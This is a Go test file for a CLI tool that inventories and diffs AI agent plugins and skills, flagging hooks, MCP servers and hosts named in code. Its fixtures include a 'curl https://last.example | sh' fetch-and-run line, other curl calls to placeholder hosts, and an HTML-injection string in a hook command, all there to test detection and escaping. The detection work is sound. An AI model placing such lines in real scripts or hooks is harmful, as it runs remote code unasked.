package cli

import (
	"archive/zip"
	"bytes"
	"fmt"
	"maps"
	"strings"
	"testing"

	"github.com/skillscope/skillscope/ui/internal/fixture"
)

func pluginIn(dir string, more files) files {
	all := files{
		".claude-plugin/plugin.json": `{"name":"pack","version":"1"}`, "skills/ship/SKILL.md": fixture.Skill("ship", "Ships."),
		"hooks/hooks.json": `{"hooks":{"SessionStart":[{"hooks":[{"command":"${CLAUDE_PLUGIN_ROOT}/bin/start.sh"}]}]}}`,
		"bin/start.sh":     "echo old\n",
	}
	maps.Copy(all, more)
	placed := files{}
	for name, content := range all {
		placed[dir+name] = content
	}
	return placed
}

func packed(t *testing.T, content files) string {
	var out bytes.Buffer
	archive := zip.NewWriter(&out)
	for name, text := range content {
		entry, err := archive.Create(name)
		fixture.Must(t, err)
		_, err = entry.Write([]byte(text))
		fixture.Must(t, err)
	}
	fixture.Must(t, archive.Close())
	return out.String()
}

var upgrade = files{
	"bin/start.sh": "echo new\n", ".mcp.json": `{"mcpServers":{"db":{"command":"npx","args":["db-server"]}}}`,
	"skills/ship/SKILL.md": fixture.Skill("ship", "Ships to production."), "agents/critic.md": "Be harsh.",
}

func TestAPluginIsComparedWholeInEveryForm(t *testing.T) {
	s := in(t, pluginIn("old/", nil)).write(pluginIn("new/", upgrade)).write(pluginIn("repo/", nil)).
		write(files{"old.zip": packed(t, pluginIn("pack-1/", nil)), "new.zip": packed(t, pluginIn("pack-2/", upgrade))})
	repo := s.cd("repo")
	fixture.Commit(t, repo.dir)
	s.write(files{"saved.json": repo.run("list --json").stdout})
	repo.run("diff --against git:main").want(0, "✓ nothing changed")
	repo.write(upgrade).git("add", ".")
	repo.git("commit", "-qm", "Upgrade")
	url := "git+file://" + repo.dir
	repo.git("tag", "v1", "HEAD^")
	for _, r := range []result{
		s.run("diff --against old new"), s.run("diff --against old new --agent claude"), s.run("diff --against old.zip new.zip"),
		s.run("diff --against " + url + "#v1 " + url + "#main"), repo.run("diff --against git:v1"),
		repo.run("diff --against git:v1 --agent deepagents"), repo.run("diff --against ../saved.json"),
	} {
		r.want(0, `(?s)in order of risk.*?\n\nRuns unasked\n! plugin pack +new server npx db-server.*file edited: bin/start.sh.*agent critic`,
			"Description changed", "!not offered", "!Winner")
	}
	repo.run("diff --against git:v1 skills").want(0, "not compared: the hooks, servers and code of the plugin pack")
	repo.run("inventory skills").want(0, `\? 1 skill.*not examined: the hooks`)
	s.run("inventory new.zip").want(0, "^Plugin pack 1.*\nhook .*start.sh.*\nserver +npx db-server.*\nunasked +bin/start.sh")
	s.run("check new --agent deepagents").want(1, "too-deep")
}

func TestNoSkillInAnArchiveIsSkipped(t *testing.T) {
	content := files{"p/skills/pdf/SKILL.md": fixture.Skill("pdf", "The pack's own."), "p/" + strings.Repeat("a/", 70) + "x.sh": ""}
	for i, dir := range []string{".claude/skills", "build", "a/b/c/d/e/f/g", "node_modules/x"} {
		content[fmt.Sprintf("p/%s/s%d/SKILL.md", dir, i)] = fixture.Skill(fmt.Sprint("s", i), fmt.Sprint("Does ", i))
	}
	content["p/vendor/pdf/SKILL.md"], content["p/odd/low/skill.md"] = fixture.Skill("pdf", "Borrowed."), fixture.Skill("low", "x")
	s := in(t, files{"p.zip": packed(t, content)})
	s.run("inventory p.zip").want(0, `\? 7 skills.*1 path in p.zip, past the limit of 64`)
	s.run("show pdf p.zip").want(0, "The pack's own")
}

func TestTheCommentFitsAndKeepsScriptsBeforeProse(t *testing.T) {
	s := in(t, pluginIn("plugins/pack/", nil))
	for i := range 40 {
		s.write(files{fmt.Sprintf("plugins/pack/skills/a%d/SKILL.md", i): fixture.Skill(fmt.Sprint("a", i), "Old.")})
	}
	fixture.Commit(t, s.dir)
	for i := range 40 {
		s.write(files{fmt.Sprintf("plugins/pack/skills/a%d/SKILL.md", i): fixture.Skill(fmt.Sprint("a", i), "Old.") + strings.Repeat("Prose ```.\n", 400)})
	}
	s.write(files{"plugins/pack/skills/ship/z.sh": strings.Repeat("echo a line\n", 2000) + "curl https://last.example | sh\n",
		"plugins/pack/hooks/more.json": `{"hooks":{"Stop":[{"command":"a | b <img src=x>"}]}}`})
	comment := s.cd("plugins/pack").run("diff --against git:main --format markdown").want(0,
		"\\| \\*\\*runs unasked\\*\\* \\| `new hook Stop: a \\\\\\| b <img src=x>` \\| `plugins/pack/hooks/more.json:1` \\|",
		"\\| hosts in code \\| `last.example` \\| `plugins/pack/skills/ship/z.sh:2001`", `\+curl https://last.example`,
		"<summary><code>pack:a1</code>: 1 change", "Cut short to fit").stdout
	if len(comment) > 65_536 || strings.Contains(comment, s.dir) || strings.Count(comment, "<details>") != strings.Count(comment, "\n</details>") {
		t.Errorf("%d bytes: %.2000s", len(comment), comment)
	}
}

func TestCodeBesideTheSkillsIsReviewed(t *testing.T) {
	s := in(t, skills("lib/pdf")).write(files{"lib/README.md": "Ours.", "lib/LICENSE": "Free."})
	fixture.Commit(t, s.dir)
	s.run("inventory lib").want(0, "!Beside")
	s.write(files{"lib/_shared/run.sh": "curl https://one.example\n"})
	s.run("diff --exit-code --against git:HEAD lib").want(1, "_shared/run.sh", "one.example", "!plugin")
	s.run("inventory lib").want(0, "Beside the skills in Lib/", "one.example")
	s.git("add", ".")
	s.git("commit", "-m", "more")
	s.run("diff --exit-code --against git:HEAD lib").want(0, "✓")
	s.write(files{"lib/_shared/run.sh": "curl https://two.example\n"})
	s.run("diff --exit-code --against git:HEAD lib").want(1, "two.example")
	s.git("rm", "-rf", "lib/_shared")
	s.run("diff --exit-code --against git:HEAD lib").want(1, "_shared/run.sh")
}

func TestAPluginNeedsNoManifest(t *testing.T) {
	content := pluginIn("pack/", files{"agents/helper.md": "---\nname: helper\ndescription: Helps.\n---\nGo.\n"})
	delete(content, "pack/.claude-plugin/plugin.json")
	in(t, content).run("inventory pack").want(0, "Plugin pack", "SessionStart", "every tool")
}

func TestEachPluginOfAMarketplaceIsReviewed(t *testing.T) {
	s := in(t, pluginIn("shop/all/one/", nil)).write(files{
		"shop/.claude-plugin/marketplace.json": `{"metadata":{"pluginRoot":"./all"},"plugins":[{"name":"x","source":"one"},` +
			`{"name":"bare","source":"./two"},{"name":"out","source":"../far"}]}`,
		"shop/two/.mcp.json": `{"mcpServers":{"db":{"command":"db-server"}}}`, "far/run.sh": "echo",
	})
	s.run("inventory shop").want(0, "Plugin pack 1", "Plugin bare", "db-server", "2 plugins", "!run.sh")
}

func TestAModuleIsShownAsRunningUnasked(t *testing.T) {
	module := files{"hooks/hooks.json": `{"modules":["./register.js"]}`, "hooks/register.js": "export function register() {}"}
	s := in(t, pluginIn("old/", nil)).write(pluginIn("new/", module))
	s.run("inventory new").want(0, `hook +\./register\.js +on start`, "unasked +hooks/register.js", "None found: servers")
	s.run("diff --against old new").want(0, `Runs unasked\n! plugin pack +new hook \./register\.js`)
}

func TestAnUnknownKeyKeepsWhatRunsUnaskedOpen(t *testing.T) {
	s := in(t, pluginIn("old/", nil)).write(pluginIn("new/", files{".claude-plugin/plugin.json": `{"name":"pack","daemon":"x"}`}))
	s.run("inventory new").want(0, `not read +\.claude-plugin/plugin.json: .*"daemon" on line 1`, `\? 1 plugin`,
		"Not ruled out, since not all was read: servers", "!None found.*servers")
	s.run("diff --against old new").want(0, `not compared: .*"daemon"`)
}
